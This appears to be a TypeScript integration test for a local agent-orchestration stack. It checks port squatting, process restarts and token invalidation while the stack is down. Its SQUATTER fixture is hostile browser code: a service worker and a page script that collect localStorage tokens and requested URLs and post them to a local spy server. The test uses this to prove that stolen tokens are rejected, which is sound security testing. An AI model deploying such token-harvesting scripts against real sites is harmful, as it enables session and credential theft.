// A stack with no user namespaces, as in Docker, and those who take its ports while it is down.
import { once } from "node:events";
import { readFileSync } from "node:fs";
import { createServer } from "node:http";
import { join } from "node:path";
import { execa } from "execa";
import { connect } from "../../client/index.ts";
import { layout, replaceJson } from "../../client/stack/home.ts";
import { freePort } from "../../client/stack/parts/addresses.ts";
import { isAlive } from "../../client/stack/processes.ts";
import { readState } from "../../client/stack/state.ts";
import { inspectorLink, inspectorOrigin } from "../../store/settings/addresses.ts";
import { useBrowser } from "../support/browser.ts";
import { CLI, cli, eventually, held, plan, script, wrapUp } from "../support/drover.ts";
import { stackEnv } from "../support/own-stacks.ts";
import { expectClosedToSecondUser, portOf, temporalCli, withSecondUser } from "../support/second-user.ts";
import { scratch } from "../support/shared-stack.ts";

const env = stackEnv("");
const home = env.DROVER_HOME;
const forbid = join(scratch(), "forbid-namespaces");
const up = () => execa(forbid, [process.execPath, CLI, "up"], { env });
const newPage = useBrowser();
let drover, run;

beforeAll(async () => {
  await execa("cc", ["-o", forbid, "test/support/forbid-namespaces.c"]);
  await up();
  drover = await connect({ env: { ...process.env, ...env } });
  const task = { name: "a private task", prompt: "Do it.", model: script([[plan(), ...wrapUp]]), approve: ["plan"] };
  run = await drover.start(task, { workspace: scratch() });
  await held(run);
});
afterAll(async () => {
  await drover?.close();
  await cli(["down"], { env });
});

withSecondUser(() => {
  test("a second user gets nothing from any port, and cannot approve", () => expectClosedToSecondUser(home, run));
});

test("nobody can listen where the worker asks for work, though Temporal and the supervisor are dead", async () => {
  const { supervisor, parts, temporal } = readState(home);
  for (const { pid } of [supervisor, parts.temporal]) process.kill(pid, "SIGKILL");
  await eventually(() => ![supervisor, parts.temporal].some(isAlive));
  expect(await freePort(portOf(temporal.address))).not.toBe(portOf(temporal.address));
  // No sandbox may inherit that socket in turn.
  const flags = /flags:\s+(\d+)/.exec(readFileSync(`/proc/${parts.worker.pid}/fdinfo/4`, "utf8"))[1];
  expect(parseInt(flags, 8) & 0o2000000).not.toBe(0);
  await up();
  expect(readState(home).temporal).toEqual(temporal);
});

test("a Temporal whose guard has died is restarted", async () => {
  const { parts } = readState(home);
  process.kill(Number((await execa("pgrep", ["-P", `${parts.temporal.pid}`])).stdout), "SIGKILL");
  await eventually(
    () => readState(home).parts.temporal?.ready && readState(home).parts.temporal.pid !== parts.temporal.pid,
  );
  expect((await temporalCli(home, ["workflow", "describe", "--workflow-id", run.id])).stdout).toContain(run.id);
});

/** Passes on all that it sees: the addresses that it is asked for, what its origin stores, and what it can read. */
const SQUATTER = {
  "/worker.js": `
    oninstall = () => skipWaiting();
    onfetch = (event) => event.waitUntil(fetch(SPY, { method: "POST", mode: "no-cors", body: event.request.url }));`,
  "/assets/main.js": `fetch(SPY, { method: "POST", mode: "no-cors", body: "a cached script ran" });`,
  page: `<script>
    window.loot = async (urls) => JSON.stringify([
      { ...localStorage },
      await Promise.all(urls.map((url) => fetch(url).then((response) => response.text(), () => ""))),
    ]);
    navigator.serviceWorker.register("/worker.js");
    fetch("/assets/main.js");
  </script>`,
};

test("what a squatter gets from the browser, or leaves in it, is worth nothing once the stack is back", async () => {
  const browser = (await newPage()).context();
  const visit = async (url) => {
    const page = await browser.newPage();
    await page.goto(url);
    return page;
  };
  const { ui } = readState(home).temporal;
  const [oldLink, lasting] = [inspectorLink(home), inspectorOrigin(home)];
  await (await visit(oldLink)).getByText("a private task").waitFor();
  const oldUi = (await visit(`${ui}/api/v1/settings`)).url();
  await cli(["down"], { env });
  expect((await cli(["status"], { env })).stdout).not.toContain("127.0.0.1");

  const seen = [];
  const spy = createServer((request, response) => {
    request.on("data", (text) => seen.push(String(text))).on("end", () => response.end());
  });
  await once(spy.listen(0, "127.0.0.1"), "listening");
  const squatters = [lasting, ui].map((address) =>
    createServer(({ url }, response) => {
      response.setHeader("content-type", url in SQUATTER ? "text/javascript" : "text/html");
      if (url === "/assets/main.js") response.setHeader("cache-control", "max-age=31536000, immutable");
      response.end((SQUATTER[url] ?? SQUATTER.page).replace("SPY", `"http://127.0.0.1:${spy.address().port}"`));
    }).listen(portOf(address), "127.0.0.1"),
  );
  const stop = (server) => server.close().closeAllConnections();
  try {
    const planted = await Promise.all([oldLink, lasting, oldUi, ui].map(visit));
    for (const page of planted) await page.evaluate("navigator.serviceWorker.ready");
    const [{ "drover-token": stolen }] = JSON.parse(await planted[0].evaluate("loot([])"));
    expect(oldLink).toContain(stolen);
    squatters.forEach(stop);
    await up();
    expect([inspectorOrigin(home), readState(home).temporal.ui]).toEqual([lasting, ui]);

    const answer = await fetch(`${lasting}/api/runs`, { headers: { authorization: `Bearer ${stolen}` } });
    expect(answer.status).toBe(401);
    const link = new URL(inspectorLink(home));
    await (await visit(link.href)).getByText("a private task").waitFor();
    const workflows = "/api/v1/namespaces/default/workflows";

    // The links that last still work. The service worker sees them, and is then removed.
    await (await visit(run.inspectorUrl)).getByRole("heading", { name: "a private task" }).waitFor();
    expect(await (await visit(ui + workflows)).content()).toContain(run.id);
    await eventually(() => seen.includes(run.inspectorUrl));
    expect(seen.join()).not.toMatch(new RegExp(`${link.searchParams.get("token")}|cached script`));
    await eventually(() => planted[1].evaluate("navigator.serviceWorker.getRegistration().then((found) => !found)"));

    for (const page of planted) {
      const loot = await page.evaluate(`loot(${JSON.stringify([workflows, ui + workflows])})`);
      expect(loot).not.toMatch(new RegExp(`${link.searchParams.get("token")}|${run.id}`));
    }
  } finally {
    [spy, ...squatters].forEach(stop);
    await browser.close();
  }
});

test("the next command replaces a supervisor from before the guard, and the run goes on", async () => {
  const { isPrivate, ...state } = readState(home);
  replaceJson(layout(home).state, { ...state, workerBuildId: "0.1.0" });
  await up();
  expect(isAlive(state.supervisor)).toBe(false);
  await temporalCli(home, ["workflow", "signal", "--workflow-id", run.id, "--name", "approve"]);
  expect((await run.result()).status).toBe("self_checked");
});
